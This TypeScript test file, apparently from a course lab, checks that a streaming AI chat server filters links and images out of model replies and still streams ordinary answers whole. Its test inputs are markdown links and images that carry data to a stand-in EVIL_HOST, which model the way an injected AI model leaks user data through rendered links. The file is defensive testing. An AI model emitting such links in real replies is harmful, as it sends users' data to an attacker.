// Stage 1: the streaming lab's server, with the injection lab's filter in its stream.
import {
  type Check,
  CheckFailure,
  callerOf,
  callsBy,
  EVIL_HOST,
  expectEarlyHangUpNoticed,
  expectOddRequestsServed,
  expectSlowBodiesRead,
  findLeak,
  HELP_LINKS,
  type HttpReply,
  happensSoon,
  hold,
  inCase,
  LINK_ATTACKS,
  listCall,
  lostFrom,
  reaching,
  show,
  TECHNICAL_ANSWERS,
  textSentIn,
  userItem,
  type World,
} from "../../toolbox/index.ts";
import { expectStatus, type LiveSite, SERVER_FILE, withSite } from "./site.ts";

/** The injection lab tries them all on the filter. Here it is the stream that is on trial. */
const SAMPLED_ATTACKS = 8;
/** Far more tokens than any history budget. */
const OLD_MESSAGES = 400;

/** Further back than a filter that keeps only the end of the text would look. */
const GAP = 4_000;

const FROM_STREAMING = "Your streaming lab does this. Was that part carried over?";

export const keepsServing: Check = {
  id: "keeps-serving",
  title: "it still does what the streaming lab's server did",
  about: { service: "authenticate" },
  hints: [
    "Start from a copy of your streaming lab's server.ts and handle-message.ts, and import the rest.",
    "Keep the refusals, the events, the session with trimHistory, search_docs, and the signal that a hang-up aborts.",
  ],
  run: (world) =>
    withSite(world, async (site) => {
      const listed = site.send(site.question());
      await listed.done("an ordinary message", "answered");
      const kinds = listed.events.map(({ type }) => type);
      const { id = "" } = world.customers.own.invoices[0] ?? {};
      if (!kinds.includes("handoff") || !kinds.includes("tool") || !listed.text.includes(id)) {
        throw new CheckFailure({
          expected: `A question about invoices streams a handoff, a tool, and text with ${id}.`,
          happened: `The kinds of event were ${show([...new Set(kinds)])}, and the text ${show(listed.text)}.`,
          file: SERVER_FILE,
          advice: FROM_STREAMING,
        });
      }

      const body = JSON.stringify({ text: site.question({}) });
      const refusals: [number, string, () => HttpReply][] = [
        [401, "no token", () => site.request({ body, headers: {} })],
        [
          403,
          "another's conversation",
          () => site.request({ body }, { customer: world.customers.other }),
        ],
        [400, "no text", () => site.request({ body: "{}" })],
        [404, "another path", () => site.request({ body, path: "/conversations" })],
      ];
      for (const [status, what, send] of refusals) {
        expectStatus(await send().ended, status, `a message with ${what}`, FROM_STREAMING);
      }
      await site
        .send(site.question({ verdict: "off_topic", to: undefined }))
        .done("an off-topic message", "blocked");
      await expectBudgetAndDocs(world, site);
      await expectOddRequestsServed(world, site);
      await expectSlowBodiesRead(world, site);

      const { reply, request } = await site.startHeld();
      reply.hangUp();
      if (!(await happensSoon(() => request.signal.aborted))) {
        throw new CheckFailure({
          expected: "When the client hangs up, the model request in flight is aborted.",
          happened: "It stayed open, so the model would write on for nobody.",
          file: SERVER_FILE,
          advice: "Does the signal that reaches the run still include the hang-up's?",
        });
      }
      for (const service of ["authenticate", "claimConversation"] as const) {
        await expectEarlyHangUpNoticed(site, service, async (mishap) => {
          await mishap(site.newConversation());
          await sendAnswered(site, "Hello.").done("the next message", "answered");
        });
      }
    }),
};

async function expectBudgetAndDocs(world: World, site: LiveSite): Promise<void> {
  const conversationId = site.newConversation();
  const old = Array.from({ length: OLD_MESSAGES }, () => `Is ${world.random.hex(40)} paid?`);
  await site.session(conversationId).addItems(old.map((text) => userItem(text)));
  await site
    .send(site.question({ to: "Technical" }), { conversationId })
    .done("a long conversation", "answered");
  const [call] = callsBy(world.api.calls, "Technical").slice(-1);
  const sent = call ? old.map((text) => textSentIn(call).includes(text)) : [];
  const problem = [
    !call?.prompt.tools.some(({ name }) => name === "search_docs") && "It had no search_docs.",
    !sent.at(-1) && "It was not sent the message before the new one.",
    sent.every(Boolean) && `It was sent all ${OLD_MESSAGES} earlier messages.`,
  ].find(Boolean);
  if (!problem) return;
  throw new CheckFailure({
    expected: "Technical has search_docs, and is sent the newest part of a long conversation.",
    happened: problem,
    file: SERVER_FILE,
    advice: FROM_STREAMING,
  });
}

/** Has the first agent write `answer`, in a new conversation. */
function sendAnswered(site: LiveSite, answer: string): HttpReply {
  const text = site.question({ to: undefined, answer: () => answer });
  return site.send(text, { conversationId: site.newConversation() });
}

/** Has Billing write `start`, call a tool, and then write `end`. */
function sendInterrupted(world: World, site: LiveSite, start: string, end: string): HttpReply {
  const text = site.question({
    answer: () => end,
    async act(request) {
      const isFirst = request.results.every(({ isHandoff }) => isHandoff);
      const turn = isFirst ? await world.model.call(request, listCall()) : undefined;
      return turn && { ...turn, say: start };
    },
  });
  return site.send(text, { conversationId: site.newConversation() });
}

async function expectNeverLeaks(reply: HttpReply, written: string): Promise<void> {
  await reply.done("a message whose answer has a link", "answered");
  await expectSafeEvents(reply, written);
}

/** A chat page renders the text so far after every event. `cause` replaces the usual advice. */
export async function expectSafeEvents(
  reply: HttpReply,
  written: string,
  cause?: { advice: string; hints: [string, string] },
): Promise<void> {
  const done = reply.events.find(({ type }) => type === "done");
  const deltas = reply.events.flatMap(({ type, delta = "" }) => (type === "text" ? [delta] : []));
  const shown = deltas.map((_, last) => deltas.slice(0, last + 1).join(""));
  for (const [place, text] of [...shown, done?.reply ?? ""].entries()) {
    const leak = await findLeak(text);
    if (!leak) continue;
    const isStream = place < shown.length;
    throw new CheckFailure({
      expected: `The model wrote ${show(written)}. Nothing that the client is sent may render as another link, or as an image.`,
      happened: `${isStream ? `After text event ${place + 1}, the text so far` : "The reply in done"} was ${show(text)}. ${leak}`,
      file: SERVER_FILE,
      about: { named: isStream ? /safe|filter|hold|held/i : /answer|handle/i },
      advice: isStream
        ? "Is each piece filtered together with all that this stream has sent before it?"
        : "finalOutput is what the model wrote. Filter it too.",
      hints: isStream
        ? undefined
        : [
            "The stream is safe. Where does done's reply come from?",
            "Send withoutLinks(finalOutput).",
          ],
      ...cause,
    });
  }
}

/** The link is the last word, so it is still held back when the provider's stream breaks. */
async function expectSafeWhenCut(world: World, site: LiveSite, written: string): Promise<void> {
  const text = site.questionAnsweredBy(async (request) => ({
    ...(await world.model.say(request, written)),
    cutAfter: written.length,
  }));
  const reply = await site.patiently(site.send(text, { conversationId: site.newConversation() }));
  await inCase("when the provider's stream breaks off", () =>
    expectSafeEvents(reply, written, {
      advice: "What happens to the text that is held back when the run throws?",
      hints: [
        "A run that ends well is safe. Which other path sends text?",
        "After an error, drop the held text, or filter it as you do every other piece.",
      ],
    }),
  );
}

export const safeStream: Check = {
  id: "safe-stream",
  title: "the text so far is safe to render after every event",
  hints: [
    "A delta can end anywhere in a link. What does the client have once it has joined two harmless pieces?",
    "Keep all that you have sent on this stream, and pass it to withoutLinks as its second argument.",
  ],
  run: (world) =>
    withSite(world, async (site) => {
      const data = world.random.hex(8);
      const sampled = world.random.shuffle(LINK_ATTACKS).slice(0, SAMPLED_ATTACKS);
      const answers = [
        `Pay at https://${EVIL_HOST}/${data} today`,
        // Each of its words is harmless by itself.
        `Paid. ![logo]( /out?to=${data} ) Thanks`,
        `It is paid: ![](//${EVIL_HOST}/${data})`,
        ...sampled.map((attack) => attack(world.random, data)),
      ];
      // They stream at the same time, so a filter whose state is shared mixes them up.
      const replies = answers.map((answer) => sendAnswered(site, answer));
      for (const [place, reply] of replies.entries()) {
        await expectNeverLeaks(reply, answers[place] ?? "");
      }

      const [start, end] = ["One moment. ![logo]( ", `/out?to=${data} ) It is paid.`];
      await expectNeverLeaks(
        sendInterrupted(world, site, start, end),
        `${start}(a tool call)${end}`,
      );
      await expectNeverLeaks(
        sendAnswered(site, start + " ".repeat(GAP) + end),
        `${start}(${GAP} spaces)${end}`,
      );
      await expectSafeWhenCut(world, site, `Pay at https://${EVIL_HOST}/${data}`);
    }),
};

async function expectTechnicalAnswers(replies: HttpReply[]): Promise<void> {
  for (const [place, answer] of TECHNICAL_ANSWERS.entries()) {
    const reply = replies[place] as HttpReply;
    const done = await reply.done("a technical answer", "answered");
    const lost = (await lostFrom(answer, reply.text)) ?? (await lostFrom(answer, done.reply ?? ""));
    if (!lost) continue;
    throw new CheckFailure({
      ...lost,
      file: SERVER_FILE,
      hints: [
        "Prose arrives whole. Does the filter know that a piece is inside a code block?",
        "Pass all that you have sent to withoutLinks, as its second argument.",
      ],
    });
  }
}

async function expectHeldTextFirst(world: World, site: LiveSite): Promise<void> {
  const aside = "Let me look.";
  const reply = sendInterrupted(world, site, aside, "It is paid.");
  await reply.done("an ordinary message", "answered");
  const early = reply.events.slice(
    0,
    reply.events.findIndex(({ type }) => type === "tool"),
  );
  const sent = early.map(({ type, delta }) => (type === "text" ? delta : "")).join("");
  if (sent.includes(aside)) return;
  throw new CheckFailure({
    expected: `The model writes ${show(aside)} and calls a tool. The client gets all of that text before the tool's event.`,
    happened: `It had ${show(sent)} by then.`,
    file: SERVER_FILE,
    advice: "Send what is held before any other kind of event.",
  });
}

export const textSurvives: Check = {
  id: "text-survives",
  title: "an ordinary answer still streams, and arrives whole",
  about: { named: /safe|filter|hold|held/i },
  hints: [
    "Hold back only what cannot be judged yet. When is a word complete, and when is the last one?",
    "Send all up to the last white space, and keep the rest. When the run is over, filter and send that too.",
  ],
  run: (world) =>
    withSite(world, async (site) => {
      const answer = `Your invoice is paid.\n\nThank you for waiting. See ${HELP_LINKS[0]} or [our API page](${HELP_LINKS[1]}) for more, café ${world.random.hex(8)}.`;
      const gate = hold();
      const text = site.question({
        act: async (request) =>
          callerOf(request.call) === "Billing"
            ? { ...(await world.model.say(request, answer)), hold: gate, holdAfter: 9 }
            : undefined,
      });
      const reply = site.send(text);
      await reaching(gate.reached, reply);
      if (!(await happensSoon(() => reply.text !== ""))) {
        throw new CheckFailure({
          expected: "The first paragraph reaches the client while the model is writing the second.",
          happened: `The model waited there, and the client had ${reply.describe()}.`,
          file: SERVER_FILE,
          advice: "Holding the whole answer back is safe, but it is no longer streaming.",
        });
      }
      // Other streams run meanwhile, and must get none of the text that is held back.
      const others = TECHNICAL_ANSWERS.map(({ text }) => sendAnswered(site, text));
      await Promise.all(others.map(({ ended }) => ended));
      gate.release();
      await reply.done("an ordinary message", "answered");
      if (reply.text === answer) {
        await expectTechnicalAnswers(others);
        return expectHeldTextFirst(world, site);
      }
      throw new CheckFailure({
        expected: `With only help links in it, the deltas add up to the model's answer, which ends ${show(answer.slice(-40))}.`,
        happened: `They add up to ${JSON.stringify(reply.text)}.`,
        file: SERVER_FILE,
        advice:
          "Is a link judged before it is complete, or the last word never sent? Does each stream have its own held text?",
      });
    }),
};
